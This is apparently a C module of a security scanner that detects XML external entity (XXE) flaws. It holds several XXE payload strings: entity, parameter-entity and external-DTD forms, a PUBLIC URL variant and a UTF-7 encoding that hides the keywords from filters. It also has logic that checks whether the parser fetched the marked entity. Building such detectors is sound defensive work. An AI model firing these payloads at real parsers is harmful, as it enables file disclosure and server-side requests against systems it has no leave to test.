/* XML external entities: the input makes a parser fetch an entity or a DTD that it names. */
#include "base/path.h"
#include "oracle/attack.h"
#include "oracle/extent.h"
#include "oracle/lex/url.h"

#define GENERAL(id) "<!DOCTYPE r [<!ENTITY e " id ">]><r>&e;</r>"

static const char *const DOCUMENTS[] = {
    GENERAL("SYSTEM \"{marker}.ent\""),
    "<!DOCTYPE r [<!ENTITY % p SYSTEM \"{marker}.dtd\">%p;]><r/>",
    "<!DOCTYPE r SYSTEM \"{marker}.dtd\"[]><r/>",
    /* For a parser that is kept from files alone, and a filter that looks for SYSTEM. */
    GENERAL("PUBLIC \"e\" \"http://{marker}.test/e\""),
    /* The first again, with "<!DOCTYPE", "<!ENTITY" and "SYSTEM" hidden from a filter. */
    "<?xml version=\"1.0\" encoding=\"UTF-7\"?>+ADwAIQBEAE8AQwBUAFkAUABF- r "
    "[+ADwAIQBFAE4AVABJAFQAWQ- "
    "e +AFMAWQBTAFQARQBN- \"{marker}.ent\">]><r>&e;</r>",
};

static bool holds_marker(const marked_call *seen)
{
    return seen && span_has_fold(probe_text(seen->probe, 0), seen->marker);
}

/* Whether what was opened or requested is the system id `id`, relative or whole. */
static bool is_system_id(const probe *p, span id, arena *a)
{
    span fetched = probe_text(p, 0);
    if (p->kind == SINK_PATH)
        return !span_has(fetched, SPAN("<")) && span_eq(path_basename(fetched), id);
    url declared = url_parse(id, URL_CLIENT, a);
    return declared.scheme.len && declared.host.len &&
           span_eq_fold(url_parse(fetched, URL_CLIENT, a).host, declared.host);
}

/*
 * A parser without hooks shows only in what it opens or requests. A hooked HTTP client is the
 * target's own code following a link.
 */
static bool fetches_declared(const marked_call *seen, arena *a)
{
    const probe *p = seen->probe;
    bool fetch = p->kind == SINK_PATH || (p->kind == SINK_NETWORK && p->seen_by != OBSERVER_PROBE);
    if (!fetch || !span_has(seen->input, SPAN("<!DOCTYPE")))
        return false;
    for (span rest = seen->input; rest.len;) {
        span_cut(&rest, '"');
        span literal = span_cut(&rest, '"');
        if (span_has(literal, seen->marker) && is_system_id(p, literal, a))
            return true;
    }
    return false;
}

static bool watches(const marked_call *harmless, arena *a)
{
    sink_kind kind = harmless->probe->kind;
    return holds_marker(harmless) &&
           (kind == SINK_XML || kind == SINK_ENTITY || fetches_declared(harmless, a));
}

static bool judge(evidence *out, const marked_call *attack, const marked_call *baseline_call,
                  arena *a)
{
    span id = probe_text(attack->probe, 0);
    bool fetched =
        attack->probe->kind == SINK_ENTITY ? !span_has(id, SPAN("<")) : fetches_declared(attack, a);
    /* Code that fetches the baseline call's marker too takes names from its input, with no
     * declaration. */
    if (!fetched || !holds_marker(attack) || holds_marker(baseline_call))
        return false;
    extent input = extent_of_input(id, span_find_fold(id, attack->marker, 0), attack);
    *out = (evidence){id, input.start, input.end, "makes the XML parser fetch an external entity"};
    return true;
}

static void build(span_list *out, const marked_call *harmless, arena *a)
{
    for (size_t i = 0; harmless->probe->kind == SINK_XML && i < COUNT_OF(DOCUMENTS); i++)
        attack_add(out, a, "%s", DOCUMENTS[i]);
}

const oracle oracle_xxe = {
    .name = "xxe",
    .cwe = 611,
    .title = "XML external entity",
    .description = "An input makes an XML parser fetch an external entity.",
    .severity = "8.2",
    .claimed_by = {611, 827},
    .kinds = SINK_BIT(SINK_XML) | SINK_BIT(SINK_ENTITY),
    .advice =
        "Tell the XML parser to refuse DTDs, or at least external entities and external DTDs.",
    .watches = watches,
    .judge = judge,
    .build = build,
};
